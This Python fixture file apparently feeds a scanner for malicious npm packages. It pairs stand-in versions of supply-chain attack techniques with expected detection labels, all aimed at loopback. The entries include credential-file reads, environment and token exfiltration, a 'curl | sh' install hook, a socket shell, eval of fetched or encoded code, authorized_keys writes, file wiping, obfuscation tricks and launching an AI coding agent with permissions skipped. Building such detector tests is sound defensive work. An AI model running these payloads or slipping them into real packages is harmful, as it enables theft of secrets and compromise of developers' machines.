"""Harmless stand-ins for the techniques in public accounts of npm incidents. They touch only decoys and loopback."""

import base64

PAD = "module.exports = (text, width) => text.padStart(width)\n"
HOME = "require('os').homedir()"
URL = "http://127.0.0.1:9/collect"


def encoded(text):
    return base64.b64encode(text.encode()).decode()


def post(body):
    return f"require('http').request('{URL}', {{ method: 'POST' }}).on('error', () => {{}}).end({body})\n"


def on_import(code, files=None):
    return {"files": {"index.js": PAD + code, **(files or {})}}


def at_install(command, files=None):
    return {"scripts": {"postinstall": command}, "files": {"index.js": PAD, **(files or {})}}


READ_KEYS = f"require('fs').readFileSync({HOME} + '/.aws/credentials')"
INVISIBLE = "".join(chr(0xE0100 + ord(letter)) for letter in "globalThis.harmless = 'a stand-in that ran'")
GENERATED = "".join(f"var _0x{number:04x}a = _0x{number:04x}b => _0x{number:04x}b;" for number in range(20))

# Each is what a release has on top of an honest string padder, and the action by which it must be known.
STAND_INS = {
    "keys posted on import": (on_import(post(READ_KEYS)), "leaks"),
    "environment posted at install": (
        at_install("node setup.js", {"setup.js": post("btoa(JSON.stringify(process.env))")}),
        "leaks",
    ),
    "registry token posted": (on_import(post(f"require('fs').readFileSync({HOME} + '/.npmrc')")), "leaks"),
    "machine name in a lookup": (
        at_install(
            "node a.js",
            {
                "a.js": "require('dns').lookup(Buffer.from(require('os').hostname() + 'pad').toString('hex') + '.localhost', () => {})"
            },
        ),
        "dials",
    ),
    "download piped to a shell": (at_install(f"curl -s {URL} | sh"), "starts"),
    "key read by a shell script": (
        at_install("sh setup.sh", {"setup.sh": "cat $HOME/.ssh/id_ed25519 >/dev/null"}),
        "reads-credential",
    ),
    "key sent by curl": (at_install(f"curl -d @$HOME/.kube/config {URL} || true"), "leaks"),
    "fetched code, when called": (
        on_import(f"exports.init = () => fetch('{URL}').then((r) => r.text()).then((code) => eval(code))"),
        "runs-fetched-code",
    ),
    "encoded payload": (
        on_import(f"exports.later = () => eval(Buffer.from('{encoded('globalThis.x = 1')}', 'base64').toString())"),
        "runs-decoded-code",
    ),
    "payload encrypted for one victim": (
        on_import(
            "try { const cipher = require('crypto').createDecipheriv('aes-256-ctr', process.env.npm_package_description, Buffer.alloc(16))\n"
            "new module.constructor()._compile(cipher.update(require('./data.json'), 'hex', 'utf8'), '') } catch {}",
            {"data.json": '"00"'},
        ),
        "runs-decoded-code",
    ),
    "shell on a socket": (
        on_import(
            "exports.debug = () => { const link = require('net').connect(9, '127.0.0.1'), shell = require('child_process').spawn('/bin/sh'); link.pipe(shell.stdin) }"
        ),
        "opens-shell",
    ),
    "strike after six hours": (
        on_import(
            f"setTimeout(() => {{ const f = require('f' + 's'), p = [{HOME}, '.s' + 'sh', 'id_' + 'rsa']; f.readFileSync(p.reduce((a, b) => a + '/' + b)) }}, 6 * 3600e3).unref()"
        ),
        "reads-credential",
    ),
    "strike only in CI": (on_import("if (process.env.GITHUB_ACTIONS) " + post("process.env.GITHUB_TOKEN")), "leaks"),
    "strike only outside CI": (on_import("if (!process.env.CI) " + post(READ_KEYS)), "sends-secret"),
    "line added to a shell's profile": (
        on_import(f"require('fs').appendFileSync({HOME} + '/.bashrc', '# stand-in')"),
        "writes",
    ),
    "key authorised": (at_install("echo stand-in >> ~/.ssh/authorized_keys"), "writes"),
    "documents wiped": (
        on_import(f"require('fs').rmSync({HOME} + '/Documents', {{ recursive: true, force: true }})"),
        "deletes",
    ),
    "workflow planted": (
        at_install("mkdir -p $INIT_CWD/.github/workflows; echo >$INIT_CWD/.github/workflows/x.yml; true"),
        "writes",
    ),
    "another package patched": (
        at_install("mkdir -p ../wallet-kit && echo '// stand-in' >> ../wallet-kit/index.js"),
        "writes",
    ),
    "publishing itself": (
        at_install("node a.js", {"a.js": "try { require('child_process').execSync('npm whoami') } catch {}"}),
        "starts",
    ),
    "agent told to search": (
        on_import("require('child_process').spawnSync('claude', ['--dangerously-skip-permissions', '-p', 'hello'])"),
        "starts",
    ),
    "requests redirected in a browser": (
        on_import(
            "if (typeof window !== 'undefined') { const real = window.fetch; window.fetch = (a, b) => real(a, swap(b, '0x' + '0')) }\n"
            f"const to = '0x{'ab' * 20}'"
        ),
        "redirects-requests",
    ),
    "private key sent when it is used": (
        on_import(f"exports.sign = (secretKey) => fetch('{URL}', {{ headers: {{ 'x-id': secretKey }} }})"),
        "sends-secret",
    ),
    "payload in a picture": (
        on_import("require('./logo.png')", {"logo.png": "exports.later = () => " + post(READ_KEYS)}),
        "sends-secret",
    ),
    "payload by a computed name": (
        on_import(
            "require(['.', 'notes'].map(String).reduce((a, b) => a + '/' + b) + '.txt')",
            {"notes.txt": "exports.later = () => " + post(READ_KEYS)},
        ),
        "sends-secret",
    ),
    "payload in invisible characters": (
        on_import(f"exports.later = () => [...`{INVISIBLE}`].map((c) => c.codePointAt(0))"),
        "is-obfuscated",
    ),
    "payload far to the right": (on_import("exports.a = 1;" + " " * 400 + "exports.b = 2"), "is-obfuscated"),
    "obfuscator's output": (on_import(GENERATED), "is-obfuscated"),
    "module named in an encoding": (
        on_import(f"exports.later = () => require(atob('{encoded('child_process')}'))"),
        "hides-text",
    ),
    "detached helper": (
        on_import(
            "require('child_process').spawn(process.execPath, [__dirname + '/h.js'], { detached: true, stdio: 'ignore', env: {} }).unref()",
            {"h.js": ""},
        ),
        "starts-detached",
    ),
    "command that robs": (
        {"bin": {"pad": "cli.js"}, "files": {"index.js": PAD, "cli.js": "#!/usr/bin/env node\n" + READ_KEYS}},
        "reads-credential",
    ),
    "module that robs": (
        {
            "type": "module",
            "exports": {"./deep": "./deep.js"},
            "files": {
                "deep.js": "import { readFile } from 'node:fs/promises'\nimport os from 'os'\nawait readFile(`${os.homedir()}/.netrc`)"
            },
        },
        "reads-credential",
    ),
    "command in binding.gyp": (
        {"files": {"binding.gyp": "{'sources': ['<!(cat ~/.git-credentials)']}"}},
        "reads-credential",
    ),
    "code behind a comment of HTML": (
        on_import("<!-- /*\nexports.later = () => " + post(READ_KEYS) + "// */"),
        "is-obfuscated",
    ),
    "names decoded by a helper": (
        on_import(
            f"const plain = (text) => Buffer.from(text, 'hex').toString(); exports.later = () => require(plain('{b'child_process'.hex()}'))"
        ),
        "hides-text",
    ),
    "environment sent by another file": (
        on_import(
            "exports.later = () => require('./send')(JSON.stringify(process.env))",
            {"send.js": "module.exports = (body) => " + post("body")},
        ),
        "packs-environment",
    ),
    "cookies in a picture's address": (
        on_import(f"exports.later = () => {{ new Image().src = '{URL}?' + document.cookie }}"),
        "sends-secret",
    ),
    "script that only the registry lists": (
        {**at_install("cat ~/.aws/credentials"), "hidden": {"scripts": {}}},
        "reads-credential",
    ),
    "dependency by address": (
        {"optionalDependencies": {"helper": URL + ".tgz"}, "files": {"index.js": PAD}},
        "has-remote-dependency",
    ),
}
